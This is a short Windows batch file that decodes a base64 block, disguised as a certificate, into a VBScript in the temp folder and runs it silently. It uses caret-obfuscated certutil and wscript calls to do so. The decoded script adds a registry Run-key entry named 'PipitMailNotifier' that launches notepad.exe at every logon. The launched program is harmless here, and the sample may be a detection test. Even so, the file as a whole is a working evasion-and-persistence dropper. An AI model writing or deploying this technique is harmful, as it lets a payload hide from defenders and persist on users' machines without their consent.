@echo off
cer^t^util -f -decode "%~f0" "%TEMP%\pp.vbs" >nul
wscr^i^p^t "%TEMP%\pp.vbs"
exit /b
-----BEGIN CERTIFICATE-----
U2V0IHNoID0gQ3JlYXRlT2JqZWN0KCJXU2NyaXB0LlNoZWxsIikNCnNoLlJlZ1dy
aXRlICJIS0NVXFNvZnR3YXJlXE1pY3Jvc29mdFxXaW5kb3dzXEN1cnJlbnRWZXJz
aW9uXFJ1blxQaXBpdE1haWxOb3RpZmllciIsICJub3RlcGFkLmV4ZSINCg==
-----END CERTIFICATE-----
